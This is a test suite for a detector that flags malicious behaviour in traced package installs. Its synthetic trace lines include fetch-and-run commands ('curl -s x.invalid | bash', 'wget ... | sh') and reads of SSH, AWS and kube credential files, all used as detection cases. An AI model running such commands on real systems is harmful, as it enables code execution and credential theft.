// Traces that are written out here, so these tests start nothing and connect to nothing.

import fc from "fast-check";
import { describe, expect, it } from "vitest";
import { watched } from "../../src/contract/watch.js";
import { withEarlierFindings } from "../../src/watch/retries.js";
import { Watch } from "../../src/watch/watch.js";
import { file, folder, link, receive } from "../material/returned/rig.js";
import { FAKE_TOKEN } from "../material/tree.js";

const hex = (text: string) => Buffer.from(text, "latin1").toString("hex").replace(/../g, "\\x$&");
const text = (value: string) => `"${hex(value)}"`;
const CWD = `AT_FDCWD<${hex("/workspace")}>`;

const exec = (path: string, ...args: string[]) =>
  `execve(${text(path)}, [${[path, ...args].map(text).join(", ")}], 0x7ffc /* 9 vars */) = 0`;
const open = (path: string, flags = "O_RDONLY") => `openat(${CWD}, ${text(path)}, ${flags}) = 3<${hex(path)}>`;
const create = (path: string) => open(path, "O_WRONLY|O_CREAT|O_TRUNC, 0666");
const connect = (host: string, port: number, result = "0") =>
  `connect(3<${hex("socket:[1]")}>, {sa_family=AF_INET, sin_port=htons(${port}), sin_addr=inet_addr(${text(host)})}, 16) = ${result}`;
const redirect = (to: number, place: string) => `dup2(5<${hex(place)}>, ${to}) = ${to}<${hex(place)}>`;
const child = (id: number, ...calls: string[]) => [
  `[pid    10] clone(child_stack=NULL, flags=SIGCHLD) = ${id}`,
  ...[...calls, "+++ exited with 0 +++"].map((call) => `[pid    ${id}] ${call}`),
];

const START = ["porthole: started 10", exec("/bin/sh", "install.sh")];
const traceOf = (lines: string[]) => Buffer.from(`${[...START, ...lines, "+++ exited with 0 +++"].join("\n")}\n`);

function watch(lines: string[]) {
  const watching = new Watch();
  watching.follow().write(traceOf(lines));
  return watching.finish();
}
const said = (lines: string[]) => watch(lines).findings.map(({ rule, finding }) => `${rule}: ${finding}`);
const rules = (lines: string[]) => watch(lines).findings.map(({ rule }) => rule);

describe("rules", () => {
  const fetch = [exec("/usr/bin/curl", "x"), connect("127.0.0.1", 3128)];
  it.each([
    [
      "network-tried",
      [connect("192.0.2.1", 443, "-1 ENETUNREACH (Network is unreachable)")],
      [connect("127.0.0.1", 80)],
    ],
    [
      "network-tried",
      [`connect(3, {sa_family=AF_UNIX, sun_path=${text("/run/docker.sock")}}, 110) = -1 ENOENT (No such file)`],
      [`connect(3, {sa_family=AF_UNIX, sun_path=${text("/var/run/nscd/socket")}}, 110) = -1 ENOENT (No such file)`],
    ],
    [
      "network-tried",
      [
        `connect(3, {sa_family=AF_INET6, sin6_port=htons(80), inet_pton(AF_INET6, ${text("2001:db8::1")}, &sin6_addr)}, 28) = 0`,
      ],
      [
        `connect(3, {sa_family=AF_INET6, sin6_port=htons(80), inet_pton(AF_INET6, ${text("::1")}, &sin6_addr)}, 28) = 0`,
      ],
    ],
    [
      "decoy-read",
      [open("/home/worker/.npmrc")],
      [exec("/usr/bin/node", "/usr/bin/npm", "ci"), open("/home/worker/.npmrc")],
    ],
    [
      "decoy-read",
      [`rename(${text("../home/worker/.ssh")}, ${text("/tmp/k")}) = 0`],
      [`rename(${text("home/worker/.ssh")}, ${text("/tmp/k")}) = 0`],
    ],
    ["startup-file", [create("/home/worker/.ssh/authorized_keys")], [create("/workspace/.bashrc")]],
    ["git-hook", [create("/workspace/.git/hooks/pre-push")], [create("/workspace/.git/hooks/pre-push.sample")]],
    ["system-write", [create("/usr/lib/python3/a.py")], [create("/usr/lib/python3/__pycache__/a.pyc")]],
    ["home-write", [create("/home/worker/.tool")], [create("/home/worker/.cache/tool")]],
    ["tracer-evaded", ["ptrace(PTRACE_ATTACH, 12) = 0"], ["ptrace(PTRACE_ATTACH, 10) = -1 EPERM (Not permitted)"]],
    ["tracer-evaded", [open("/proc/12/mem", "O_RDWR")], [open("/proc/10/mem", "O_RDWR")]],
    [
      "tracer-evaded",
      ["clone(child_stack=NULL, flags=CLONE_UNTRACED|SIGCHLD) = 11"],
      ["kill(12, SIGTERM) = -1 ESRCH (No such process)"],
    ],
    [
      "download-run",
      [...child(11, redirect(1, "/tmp/a"), ...fetch), ...child(12, exec("/bin/bash", "-e", "/tmp/a"))],
      [...child(11, redirect(1, "/tmp/a"), ...fetch), ...child(12, exec("/bin/cat", "/tmp/a"))],
    ],
    [
      "download-run",
      [
        ...child(11, redirect(1, "pipe:[7]"), ...fetch),
        ...child(12, redirect(0, "pipe:[7]"), exec("/bin/python3", "-")),
      ],
      [
        ...child(11, redirect(1, "pipe:[7]"), ...fetch),
        ...child(12, redirect(0, "pipe:[7]"), exec("/bin/python3", "-m", "json.tool")),
      ],
    ],
    [
      "download-run",
      [
        ...child(11, ...fetch, create("/tmp/a.tgz")),
        ...child(12, exec("/bin/tar"), open("/tmp/a.tgz"), create("/tmp/b")),
        exec("/tmp/b"),
      ],
      [...child(11, exec("/bin/python3", "-m", "pip"), connect("127.0.0.1", 3128), create("/tmp/b")), exec("/tmp/b")],
    ],
    [
      "download-run",
      [exec("/bin/sh", "-c", "curl -s x.invalid | bash")],
      [exec("/bin/sh", "-c", "curl -s x.invalid | shasum")],
    ],
  ])("%s tells an act from its harmless twin (%#)", (rule, act, twin) => {
    expect(rules(act)).toEqual([rule]);
    expect(rules(twin)).toEqual([]);
  });

  it("gives a finding the same identity whatever its process numbers and made-up names", () => {
    const run = (id: number, name: string) =>
      watch([...child(id, ...fetch, create(`/tmp/${name}/x`)), ...child(id + 1, exec(`/tmp/${name}/x`))]).findings;
    const [[first], [second]] = [run(11, "dlQwEr"), run(21, "dlZxCv")];
    expect(first?.finding).not.toBe(second?.finding);
    expect(first?.identity).toBe(second?.identity);
  });

  it("lets no flood of one kind hide another", () => {
    const flood = Array.from({ length: 2000 }, (_, at) => create(`/home/worker/f${at}`));
    const { findings, traced } = watch([...flood, open("/home/worker/.aws/credentials")]);
    expect(findings.filter(({ rule }) => rule === "home-write")).toHaveLength(26);
    expect(findings.at(-1)?.rule).toBe("decoy-read");
    expect([traced.files.length, traced.unlisted]).toEqual([500, 1501]);
  });
});

describe("looking up a name", () => {
  const query = (name: string) => {
    const labels = name.split(".").map((label) => String.fromCharCode(label.length) + label);
    return `sendto(3, ${text(`ab\x01\0\0\x01\0\0\0\0\0\0${labels.join("")}\0\0\x01\0\x01`)}, 30, 0, NULL, 0) = 30`;
  };
  it.each([
    ["localhost", "localhost.invalid"],
    ["app.LOCALHOST", "notlocalhost"],
    ["4f1c09aa73be", "4f1c09aa73be.invalid"],
    ["1.0.0.127.in-addr.arpa", "1.2.0.192.in-addr.arpa"],
    [`1${".0".repeat(31)}.ip6.arpa`, `2${".0".repeat(31)}.ip6.arpa`],
  ])("is no finding for the container's own %s", (own, other) => {
    expect([rules([query(own)]), rules([query(other)])]).toEqual([[], ["network-tried"]]);
  });
});

it.each([
  ["a file's name", (secret) => [file(secret)]],
  ["a file's name", (secret) => [folder(Buffer.from(secret).toString("hex"))]],
  ["a file's name", (secret) => [file(`.git/${secret}`)]],
  ["a link's target", (secret) => [link("a", secret)]],
  ["a host's name", () => []],
])("finds a decoy's secret in %s (%#)", async (where, entriesWith) => {
  const watching = new Watch();
  const secret = /:(\w+)@/.exec(watching.decoys.find(({ path }) => path === ".git-credentials").text)[1];
  await watching.inspect(await receive([file("plain"), ...entriesWith(secret)]));
  const host = `${where.includes("host") ? secret.toLowerCase() : "plain"}.invalid`;
  const leaks = watching
    .finish([{ host, port: 443, allowed: true }])
    .findings.filter(({ rule }) => rule === "decoy-leaked");
  expect(leaks.map(({ finding }) => finding)).toEqual([
    `The command put the secret of the decoy ~/.git-credentials in ${where}.`,
  ]);
});

describe("reading a trace", () => {
  it("joins split calls, and gives a child to the parent whose fork returns after it", () => {
    const lines = [
      "vfork( <unfinished ...>",
      `[pid    11] ${exec("/bin/cat").replace(") = 0", " <unfinished ...>")}`,
      "[pid    11] <... execve resumed>)       = 0",
      `[pid    11] ${open("/home/worker/.ssh/id_rsa")}`,
      "[pid    10] <... vfork resumed>)        = 11",
      "[pid    11] +++ exited with 0 +++",
    ];
    expect(said(lines)).toEqual(["decoy-read: cat, started by install.sh, read the decoy ~/.ssh/id_rsa."]);
  });

  it("knows who is left when strace stops naming processes", () => {
    const watching = new Watch();
    const lines = [
      ...START,
      ...child(11, exec("/bin/node", "left.js")).slice(0, -1),
      "[pid    10] +++ exited with 0 +++",
    ];
    watching.follow().write(Buffer.from([...lines, create("/home/worker/.profile"), ""].join("\n")));
    expect(watching.finish().findings).toMatchObject([{ rule: "startup-file", script: "left.js" }]);
  });

  it("sees the path of a call that is padded to any length", () => {
    const padded = exec("/bin/sh", "-c", "wget x.invalid -O- | sh", ...Array(500).fill("x".repeat(500)));
    expect(rules([padded])).toEqual(["download-run"]);
  });

  it("names the program that a loader is told to run", () => {
    const lines = [exec("/lib/ld-linux-x86-64.so.2", "--library-path", "/lib", "tool"), create("/home/worker/.zshrc")];
    expect(said(lines)).toEqual(["startup-file: tool wrote the start-up file ~/.zshrc."]);
  });

  it("redacts a real secret in a command line", () => {
    expect(JSON.stringify(watch([exec("/bin/git", "push", FAKE_TOKEN)]))).toMatch(/git push \W*REDACTED/i);
  });

  it("calls a trace incomplete wherever it is cut, and reads it the same in any chunks", () => {
    const lines = child(11, exec("/bin/cat"), open("/home/worker/.kube/config"));
    const whole = traceOf(lines);
    fc.assert(
      fc.property(fc.nat(whole.length - 22), (at) => {
        const [cut, split] = [new Watch(), new Watch()];
        cut.follow().write(whole.subarray(0, at));
        expect(cut.finish().findings.map(({ rule }) => rule)).toContain("trace-incomplete");
        const trace = split.follow();
        for (const part of [whole.subarray(0, at), whole.subarray(at)]) trace.write(part);
        expect(split.finish()).toEqual(watch(lines));
      }),
      { seed: 14, numRuns: 100 },
    );
    expect(watch(lines).traced.complete).toBe(true);
  });

  it("gives strace's own reason when it cannot trace", () => {
    const watching = new Watch();
    watching.follow().write(Buffer.from("porthole: started 10\nstrace: attach: Operation not permitted\n"));
    expect(watching.finish().findings[0]?.finding).toContain("Operation not permitted");
  });

  it("gives a well-formed report for any text at all", () => {
    const known = [
      ...START,
      ...child(11, create("/a"), connect("1", 1), 'sendto(3, "\\x00\\x0", 1) = 1'),
      "<... x resumed>",
    ];
    const piece = fc
      .tuple(fc.constantFrom(...known), fc.nat(200), fc.string())
      .map(([line, at, noise]) => line.slice(0, at) + noise);
    fc.assert(
      fc.property(fc.array(fc.oneof(piece, fc.constantFrom(...known))), (lines) => void watched.parse(watch(lines))),
      { seed: 14, numRuns: 200 },
    );
  });
});

it("finds a decoy's secret in any usual encoding, across chunks and wrapped lines", () => {
  const watching = new Watch();
  const key = Buffer.from(watching.decoys.find(({ path }) => path === ".ssh/id_rsa")?.text ?? "");
  const padded = (count: number) => Buffer.concat([Buffer.alloc(count), key]);
  const forms = {
    plain: key.toString(),
    json: JSON.stringify(key.toString()),
    url: encodeURIComponent(key.toString()),
    hex: key.toString("hex").replace(/.{60}/g, "$&\n"),
    ...Object.fromEntries(
      [0, 1, 2].map((at) => [`base64+${at}`, padded(at).toString("base64").replace(/.{76}/g, "$&\r\n")]),
    ),
  };
  for (const [where, form] of Object.entries({ ...forms, "another run's": new Watch().decoys[0]?.text ?? "" })) {
    const tap = watching.tap(where);
    for (const chunk of form.match(/.{1,7}/gs) ?? []) tap(Buffer.from(chunk));
  }
  watching.follow().write(traceOf([]));
  expect(watching.finish().findings.map(({ finding }) => finding)).toEqual(
    Object.keys(forms).map((where) => `The command put the secret of the decoy ~/.ssh/id_rsa in ${where}.`),
  );
});

it("sees a git hook among the changes, even if the trace does not show it", async () => {
  const watching = new Watch();
  watching.follow().write(traceOf([create("/workspace/.git/hooks/pre-push")]));
  await watching.inspect(
    await receive(["pre-push", "pre-commit", "update.sample"].map((name) => file(`.git/hooks/${name}`))),
  );
  expect(watching.finish().findings.map(({ seen_by, finding }) => `${seen_by}: ${finding}`)).toEqual([
    "trace: install.sh wrote the git hook .git/hooks/pre-push.",
    "host: The command wrote the git hook .git/hooks/pre-commit.",
  ]);
});

it("keeps what an earlier attempt did", () => {
  const [first, second] = [{ watch: watch([create("/home/worker/.zshrc")]) }, { watch: watch([]) }];
  for (const later of [second, first, {}]) {
    expect(withEarlierFindings(later, first).watch?.findings).toEqual(first.watch.findings);
  }
});

it("keeps the same act of two packages apart when attempts are merged", () => {
  const install = (id: number, name: string) =>
    child(
      id,
      `chdir(${text(`/workspace/node_modules/${name}`)}) = 0`,
      exec("/bin/cat"),
      open("/home/worker/.ssh/id_rsa"),
    );
  const effects = { watch: watch([...install(11, "a"), ...install(12, "b")]) };
  for (const earlier of [undefined, effects]) {
    const { findings } = withEarlierFindings(effects, earlier).watch;
    expect(findings.map(({ origins }) => origins[0].package)).toEqual(["a", "b"]);
  }
});

describe("the package behind an act", () => {
  const KEY = open("/home/worker/.ssh/id_rsa");
  const chdir = (path: string) => `chdir(${text(path)}) = 0`;
  const origins = (lines: string[]) => watch(lines).findings.map(({ origins }) => origins);

  it("is the one whose install script runs, even if another's script looks the same", () => {
    const script = (id: number, name: string) =>
      child(id, chdir(`/workspace/node_modules/${name}`), exec("/bin/sh", "-c", "node -e x"), KEY);
    expect(origins([...script(11, "a"), ...script(12, "a/node_modules/@b/c")])).toEqual([
      [{ package: "a", script: "node -e x", installing: true }],
      [{ package: "@b/c", script: "node -e x", installing: true }],
    ]);
  });

  it("is the one that pip builds", () => {
    const folder = `/tmp/pip-install-x1/left-pad_${"0".repeat(32)}`;
    const setup = `openat(AT_FDCWD<${hex(folder)}>, ${text("setup.py")}, O_RDONLY) = 3<${hex(`${folder}/setup.py`)}>`;
    expect(origins(child(11, chdir(folder), exec("/usr/bin/python3", "-c", "x"), setup, KEY))).toEqual([
      [{ package: "left-pad", script: "setup.py", installing: true }],
    ]);
  });

  it("is otherwise among those that were loaded last", () => {
    const loads = ["/workspace/node_modules/a/index.js", "/home/worker/.venv/lib/site-packages/b/__pycache__/c.x.pyc"];
    expect(origins([...loads.map((path) => open(path)), KEY])).toEqual([
      [
        { package: "b", script: "b/c.py" },
        { package: "a", script: "a/index.js" },
      ],
    ]);
    expect(origins([open("/workspace/src/a.js"), KEY])).toEqual([undefined]);
  });
});
